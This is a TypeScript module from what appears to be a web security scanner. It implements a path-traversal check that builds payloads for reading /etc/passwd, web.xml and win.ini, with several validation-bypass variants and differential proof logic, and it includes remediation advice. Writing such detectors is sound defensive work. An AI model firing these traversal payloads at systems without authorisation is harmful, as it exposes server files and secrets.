import { findFileContent, KNOWN_FILES, type KnownFile } from '../../proof/assertions/file-content.ts';
import { listMissingPaths } from '../../proof/assertions/file-exists.ts';
import type { StepResult } from '../../proof/replay.ts';
import type { InputCheck } from '../../scanner/check.ts';
import { canOverwriteFile, isLikelyFileParameter, requiresExistingFile } from '../../scanner/file-parameters.ts';
import { type InsertionPoint, variesWithEveryValue } from '../../scanner/insertion-point.ts';
import { buildDifferentialProof } from '../../scanner/query-injection.ts';
import type { Target } from '../../scanner/target.ts';

const TRAVERSAL_DEPTH = 12;

interface TraversalPayload {
  file: KnownFile;
  value: string;
  raw?: boolean;
}

const buildPayload = (file: KnownFile, prefix: string, suffix = '', raw = false): TraversalPayload => ({
  file,
  value: `${prefix}${KNOWN_FILES[file].path}${suffix}`,
  raw,
});

/**
 * Whether the application could be a Java one, whose `WEB-INF` is a few directories up even when system files are
 * unreachable.
 */
const isPossiblyJava = ({ endpoint, baseline }: Target) =>
  !/\.(?:php|aspx?)$/i.test(endpoint.path) &&
  !/php|asp|express|next/i.test(baseline.response.header('x-powered-by') ?? '');

/** Yields the payloads, most likely first. Each later one bypasses a common, incomplete validation. */
function* generatePayloads({ value, input, target }: InsertionPoint, isThorough: boolean): Iterable<TraversalPayload> {
  const traversal = '../'.repeat(TRAVERSAL_DEPTH);
  // The application may require the directory prefix that its own links use.
  const directory = /^.*[/\\]/.exec(value)?.[0] ?? '';
  if (/^file:/i.test(value)) yield buildPayload('passwd', 'file:///');
  // This works as an absolute path, and after a directory whether or not that ends in a slash.
  yield buildPayload('passwd', `/${traversal}`);
  if (!isThorough) return;
  const prefixes = /^[/\\]/.test(value) ? ['/'] : directory || /\.\w+$/.test(value) ? [''] : ['', '/'];
  const generateWebXmlPayloads = function* (segment: string) {
    if (!isPossiblyJava(target)) return;
    for (const prefix of prefixes)
      for (const depth of [1, 2, 3, 4]) yield buildPayload('web.xml', prefix + segment.repeat(depth));
  };
  yield buildPayload('passwd', traversal);
  yield buildPayload('passwd', '/./');
  if (isPossiblyJava(target)) yield buildPayload('web.xml', '/./');
  yield* generateWebXmlPayloads('../');
  yield buildPayload('passwd', `/${'....//'.repeat(TRAVERSAL_DEPTH)}`);
  if (directory.length > 1) yield buildPayload('passwd', directory + traversal);
  yield buildPayload('passwd', 'file:///');
  yield* generateWebXmlPayloads('....//');
  yield buildPayload('win.ini', '..\\'.repeat(TRAVERSAL_DEPTH));
  yield { file: 'passwd', value: encodeURIComponent(buildPayload('passwd', traversal).value) };
  // For an application that trims the last character.
  yield buildPayload('passwd', `/${traversal}`, 'z');
  if (input.position === 'path') yield buildPayload('passwd', traversal, '', true);
  const extension = /\.\w{1,5}$/.exec(value)?.[0];
  if (extension && input.position !== 'header') yield buildPayload('passwd', traversal, `\0${extension}`);
}

/**
 * For an endpoint that may write to the file: the same payload for /proc/version, which not even root can change or
 * remove.
 */
const toReadOnlyPayloads = ({ file, value, raw }: TraversalPayload): TraversalPayload[] =>
  file === 'passwd' && value.includes('etc/passwd')
    ? [{ file: 'proc/version', value: value.replace('etc/passwd', 'proc/version'), raw }]
    : [];

/**
 * Yields a proof if `result` shows that the payload's file exists. `missingResults` are the known responses for a
 * nonexistent file, and grows with each new one.
 */
async function* detectByExistence(
  insertionPoint: InsertionPoint,
  { file, value, raw }: TraversalPayload,
  result: StepResult,
  missingResults: StepResult[],
) {
  const { target } = insertionPoint;
  const { path } = KNOWN_FILES[file];
  // A URL parser would remove the "./" segments of a raw value.
  if (raw || !value.includes(path)) return;
  for (const missingResult of missingResults) if (await target.isSamePage(result, missingResult)) return;
  if (await variesWithEveryValue(insertionPoint)) return;
  const missingPaths = listMissingPaths(file);
  for (const missingPath of missingPaths) {
    const missingResult = await insertionPoint.sendProbe(value.replace(path, missingPath));
    if (await target.isSamePage(result, missingResult)) return void missingResults.push(missingResult);
  }
  let missingCount = 0;
  const buildValue = (exists: boolean, index: number) =>
    value.replace(
      path,
      './'.repeat(2 * index + 1) + (exists ? path : missingPaths[missingCount++ % missingPaths.length]),
    );
  yield buildDifferentialProof(insertionPoint, ['system file', 'missing file'], buildValue, {
    kind: 'file-exists',
    file,
  });
}

export const pathTraversalCheck: InputCheck = {
  id: 'path-traversal',
  title: 'Path traversal',
  cwe: 'CWE-22',
  cvss: { score: 7.5, vector: 'CVSS:3.1/AV:N/AC:L/PR:N/UI:N/S:U/C:H/I:N/A:N' },
  description:
    'The input chooses a file that the server reads or includes, and is not confined to the intended directory. An attacker can read the server’s configuration, keys and source.',
  method:
    'The response contains the first line of a harmless system file, and does not for a nonexistent file name. Where no content is returned, the response depends on whether that file exists. An endpoint that may write is given only `/proc/version`.',
  remediation:
    'Look the file up by an id or in an allowlist. If a name must be accepted, resolve it to a real path and reject it unless that is inside the intended directory.',
  budget: 140,
  scope: 'input',
  identifiesSink: true,
  // An upload would overwrite the file that its name leads to.
  isApplicable: ({ value, within }) =>
    typeof value !== 'boolean' && typeof value !== 'number' && within?.part !== 'file-name',

  async *run(insertionPoint) {
    const { target, value } = insertionPoint;
    const isLikely = await isLikelyFileParameter(insertionPoint);
    if (!isLikely && /^\d+$/.test(value)) return;

    // An endpoint's only input, with no example value and no reflection, may or may not be a file path.
    const hasNoHint =
      target.inputs.length === 1 &&
      /^(?:assay)?$/.test(value) &&
      !(await insertionPoint.profileParameter()).isReflected;

    const payloads = [...generatePayloads(insertionPoint, isLikely || hasNoHint)];

    const mayWrite =
      canOverwriteFile(target) ||
      // In the URL of a write, the gateway would classify `passwd` as a change of credentials, which it never sends.
      (insertionPoint.input.position === 'path' && target.isWrite) ||
      (target.environment !== 'disposable' && !(await requiresExistingFile(insertionPoint)));
    const results = new Map<TraversalPayload, StepResult>();
    for (const payload of mayWrite ? payloads.flatMap(toReadOnlyPayloads) : payloads) {
      const { file, value: path, raw } = payload;
      const result = await insertionPoint.sendProbe(path, raw);
      results.set(payload, result);
      if (!findFileContent(file, result.response.text)) continue;
      const missingPath = path.replace(file, file.replace(/\w(?!.*\/)/g, 'z'));
      yield target.buildProof(
        [
          insertionPoint.buildStep('system file', path, raw),
          insertionPoint.buildStep('missing file', missingPath, raw),
        ],
        { kind: 'file-content', file, via: 'path', probe: 'system file', control: 'missing file' },
      );
    }
    const missingResults = [(await insertionPoint.profileParameter()).markerProbe];
    for (const [payload, result] of results) yield* detectByExistence(insertionPoint, payload, result, missingResults);
  },
};
